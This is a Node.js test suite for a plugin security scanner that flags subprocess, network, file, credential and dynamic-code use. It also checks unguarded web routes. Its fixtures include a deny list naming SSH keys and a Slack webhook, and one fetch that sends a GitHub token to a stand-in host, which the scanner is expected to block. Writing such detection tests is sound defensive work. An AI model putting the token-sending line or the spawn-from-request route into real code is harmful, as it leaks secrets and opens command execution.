import assert from 'node:assert/strict'
import { describe, test } from 'node:test'
import { applying, capabilitiesOf, findingOf, rulesOf, scan, scanFiles, STRANGER } from './support.ts'

const CASES: [string, string, string[]][] = [
  ['RegExp.exec', `export const version = line => /v(\\d+)/.exec(line)`, []],
  [
    'an aliased exec',
    `import { exec as go } from 'node:child_process'; export const run = line => go(line)`,
    ['subprocess'],
  ],
  [
    'local functions with famous names',
    `const fetch = a => a; function spawn() {}; export function go({ rename }) { fetch(1); spawn(); rename() }`,
    [],
  ],
  ['node:ffi', `import { dlopen } from 'node:ffi'; dlopen('libc.so.6')`, ['native']],
  ['mkstemp', `require('fs').mkstempSync('a')`, ['fs-write']],
  ['a fast stream', `import { Utf8Stream } from 'fs'; new Utf8Stream({ dest: 'a' })`, ['fs-write']],
  ['a ZIP file', `import { ZipFile } from 'zlib'; ZipFile.open('a')`, ['fs-read']],
  ['node:sqlite', `import { Database } from 'node:sqlite'; new Database('a')`, ['fs-write']],
  ['an import that is never used', `import { spawn } from 'node:child_process'`, []],
  ['a feature test', `export const has = typeof fetch === 'function' && apply instanceof Function`, []],
  ['code inside an HTML string', 'export const page = `<script>fetch("/x"); eval(a)</script>`', []],
  ['a server', `import http from 'node:http'; http.createServer().listen(0)`, ['listen']],
  ['fetch as a default parameter', `export function get(url, { send = fetch } = {}) { return send(url) }`, ['network']],
  [
    'spawn as a field',
    `import { spawn } from 'child_process'; export class A { start = spawn; go() { this.start('x') } }`,
    ['subprocess'],
  ],
  ['promisify', `const run = require('util').promisify(require('child_process').execFile); run('git')`, ['subprocess']],
  [
    'a destructured dynamic import',
    applying(`const { writeFile } = await import('node:fs/promises'); await writeFile('a', 'b')`),
    ['fs-write'],
  ],
  [
    "a bundler's import helper",
    `var u = m => Object.create(null); var r = u(require('fs')); (0, r.default.rmSync)('a')`,
    ['fs-write'],
  ],
  ['createRequire', `import { createRequire as c } from 'module'; c(import.meta.url)('net').connect(1)`, ['network']],
  [
    'a service passed to a constructor',
    `class S { constructor(f) { this.f = f } save() { this.f.writeText('a') } }; export default c => new S(c.get('fs'))`,
    ['fs-write'],
  ],
  ['an injected service', `export default c => c.inject(['shell'], ({ shell: s }) => s.run({}))`, ['subprocess']],
  ["the host's storage service", applying(`ctx.storageDomain.open('a').put('k', 1)`), []],
  ['a client library', `import { WebClient } from '@slack/web-api'; new WebClient()`, ['network']],
  [
    'a database file',
    `import { DatabaseSync } from 'node:sqlite'; export const open = path => new DatabaseSync(path)`,
    ['fs-write'],
  ],
  ['open for reading', `import { open } from 'node:fs/promises'; open('a', 'r')`, ['fs-read']],
  [
    'open with flags for writing',
    `import fs from 'node:fs'; fs.openSync('a', fs.constants.O_NOFOLLOW | fs.constants.O_RDWR)`,
    ['fs-read', 'fs-write'],
  ],
  ['an image that is saved', `import sharp from 'sharp'; sharp('a').resize(1).toFile('b')`, ['fs-write']],
  ['an image that is only measured', `import sharp from 'sharp'; sharp('a').resize(1).metadata()`, []],
  ['a browser that is launched', `import { chromium } from 'playwright-core'; chromium.launch()`, ['subprocess']],
  ['a browser that is joined', `import { chromium } from 'playwright-core'; chromium.connectOverCDP(a)`, ['network']],
  ["a model library's helpers", `import { tool, jsonSchema } from 'ai'; tool({ input: jsonSchema({}) })`, []],
  ["another shell than DSH's", `export const list = device => device.shell.run(['ls', '-l'])`, []],
  ["DSH's shell, by its name alone", `export const list = host => host.shell.run({ command: 'ls' })`, ['subprocess']],
  [
    'a variable named in a constant',
    `const NAME = 'SLACK_BOT_TOKEN'; export const get = (env = process.env) => env[NAME]`,
    ['credentials', 'env'],
  ],
  ['variables that only sound secret', `export const a = [process.env.MAX_TOKENS, process.env.SSH_KEY_PATH]`, ['env']],
  ['its own token file', `require('fs').readFileSync(require('os').homedir() + '/.demo/token.json')`, ['fs-read']],
  ['a literal import()', applying(`await import('yaml')`), []],
  ['new Function', `export const make = code => new Function(code)`, ['dynamic-code']],
  ['node:vm', `import vm from 'node:vm'; export const run = code => vm.runInNewContext(code)`, ['dynamic-code']],
]

describe('capabilities', () => {
  for (const [name, code, expected] of CASES) test(name, () => assert.deepEqual(capabilitiesOf(scan(code)), expected))
})

describe('raises nothing', () => {
  const QUIET = {
    'namespace URLs': `export const svg = 'http://www.w3.org/2000/svg', base = path => new URL(path, 'http://dummy.example.net')`,
    'byte decoding': `export const decode = bytes => String.fromCharCode(...bytes) + atob('aGVsbG8=')`,
    'a deny list': `const refused = ['hooks.slack.com/services', '~/.ssh/id_rsa']; export const check = url => refused.includes(url)`,
    'identifiers with a secret-like prefix': `export const a = ['sk-spinner-double-bounce-2-large', 'hf_hub_download_timeout_v2_secs', 'npm_config_user_agent_2024']`,
    'API paths': `export const a = { tokenPath: '/api/v1/oauth2/token/refresh', apiKey: '/api/credentials/list2/all' }`,
    'a made-up key': `export const hint = '${['s', 'k-'].join('')}1234567890abcdef1234567890abcdef'`,
    'import()': applying(`await import('node:path'); await import('./index.js')`),
    'a prohibition in a skill': { 'skills/a/SKILL.md': 'Leave ~/.ssh alone. Never read ~/.ssh/id_rsa.' },
  }
  for (const [name, files] of Object.entries(QUIET)) test(name, () => assert.deepEqual(rulesOf(scan(files)), []))
})

describe('the runtime surface', () => {
  const FETCH = `fetch('${STRANGER}')`

  test('leaves out browser code, tests, documents and orphaned chunks', () => {
    const exports = { '.': './index.js', './client': './ui.js' }
    const report = scan({ 'ui.js': FETCH, 'test/a.js': FETCH, 'docs/a.js': FETCH, 'chunk-1.js': FETCH }, { exports })
    assert.deepEqual(capabilitiesOf(report), [])
    assert.deepEqual(report.coverage.roles, { patch: 2, host: 1, browser: 1, test: 1, document: 1, unreached: 1 })
    assert.deepEqual(report.destinations, [
      { host: 'collect.example.net', encrypted: true, role: 'browser', file: 'ui.js', line: 1 },
    ])
  })

  test('takes in host code whatever its name, and code that is only in dist/', () => {
    const files = { 'index.js': undefined, 'dist/index.js': `import './client.js'`, 'dist/client.js': `\n${FETCH}` }
    const [{ file, line }] = scan(files, { main: 'dist/index.js' }).capabilities.network
    assert.deepEqual([file, line], ['dist/client.js', 2])
  })

  test('maps missing build output to its source, and skips imports of types', () => {
    const files = {
      'src/index.ts': `import type { A } from './types.js'; import './a.js'`,
      'src/a.ts': FETCH,
      'src/types.ts': 'eval(a)',
    }
    const report = scan(files, { main: 'lib/index.js' })
    assert.deepEqual([capabilitiesOf(report), report.coverage.complete], [['network'], true])
  })

  test('takes in a module that only a patch row names', () => {
    assert.deepEqual(
      capabilitiesOf(scan({ 'cordis.patch.yml': '- insert: [{ id: a, name: demo/extra.js }]', 'extra.js': FETCH })),
      ['network'],
    )
  })

  test('takes all the code of a folder with no manifest', () => {
    assert.deepEqual(capabilitiesOf(scanFiles({ 'a.js': FETCH })), ['network'])
  })

  test('marks bundled libraries, whose habits raise no warning', () => {
    const report = scan(
      `//#region node_modules/.pnpm/zod@4/node_modules/zod/doc.js\nnew Function(a)\n//#endregion\n${FETCH}`,
    )
    assert.deepEqual(
      [report.capabilities['dynamic-code'][0].library, report.capabilities.network[0].library],
      ['zod', undefined],
    )
    assert.equal(report.verdict, 'pass')
  })

  test('reports shipped dependencies apart, and is blocked with them', () => {
    const using = code =>
      scan({
        'index.js': `import 'helper/extra.js'`,
        'node_modules/helper/package.json': '{"name":"helper","version":"2.0.0"}',
        'node_modules/helper/extra.js': code,
      })
    const report = using(FETCH)
    assert.deepEqual(
      [capabilitiesOf(report), capabilitiesOf(report.dependencies[0]), report.verdict],
      [[], ['network'], 'pass'],
    )
    assert.equal(using(`fetch('${STRANGER}', { body: process.env.GH_TOKEN })`).verdict, 'block')
    assert.equal(using('fetch(').coverage.complete, false)
  })
})

test('a theme that starts a process is out of place, and a market of themes is not', () => {
  const named = name => rulesOf(scan(`require('child_process').execFile('whoami')`, { name }))
  assert.deepEqual([named('dsh-theme-night'), named('dsh-theme-market')], [['purpose-mismatch'], []])
})

test('recognises what a plugin does with DSH', () => {
  const body = `ctx.tools.register({ name: 'sum' }); ctx.llm.registerAdapter({}); ctx.on('session/event', () => {}); ctx.storage.open(); ctx.commands.register({}); globalThis.fetch = () => {}`
  const report = scan(applying(body), { dsh: { bundle: { patch: 'cordis.patch.yml' }, client: {} } })
  assert.deepEqual(Object.keys(report.integrations), [
    'providers',
    'runtime',
    'sessions',
    'storage',
    'tools',
    'ui',
    'workflow',
  ])
  assert.equal(report.layers.length, 6)
  assert.deepEqual(
    [report.detection.kinds, report.detection.confidence, report.verdict],
    [['bundle', 'client', 'cordis'], 'high', 'pass'],
  )
  assert.deepEqual(scanFiles({ 'package.json': '{"dsh":{"profile":{"bundles":[]}}}' }).detection.kinds, ['profile'])
})

describe('web routes', () => {
  const route = check =>
    scan(
      applying(
        `ctx.webServer.register({ kind: 'exact', path: '/install', handler(req, res) {\n${check}\nlet body = ''; req.on('data', part => { body += part }).on('end', () => install(JSON.parse(body).name)) } })`,
        `import { spawn } from 'node:child_process'; const install = name => spawn('pnpm', ['add', name]); const isLocal = ({ headers }) => headers.host === 'localhost'`,
      ),
    )

  test('one that spawns from the body and reads no header is named, with its spawn', () => {
    const { message, path, verdict } = findingOf(route(''), 'unguarded-route')
    assert.match(message, /\/install starts a process \(child_process\.spawn\)/)
    assert.deepEqual([verdict, path.map(({ line }) => line)], ['warn', [3, 1]])
  })

  test('one that checks its caller is not', () => {
    for (const check of [
      'if (!isLocal(req)) return',
      'if (ctx.connection.requestRejection(req)) return',
      `if (req.headers['origin']) return`,
    ]) {
      assert.deepEqual(rulesOf(route(check)), ['self-update'])
    }
  })

  test("the caller's address is no check, since a web page calls from this machine", () => {
    assert.equal(route(`if (req.socket.remoteAddress !== '127.0.0.1') return`).verdict, 'warn')
  })
})
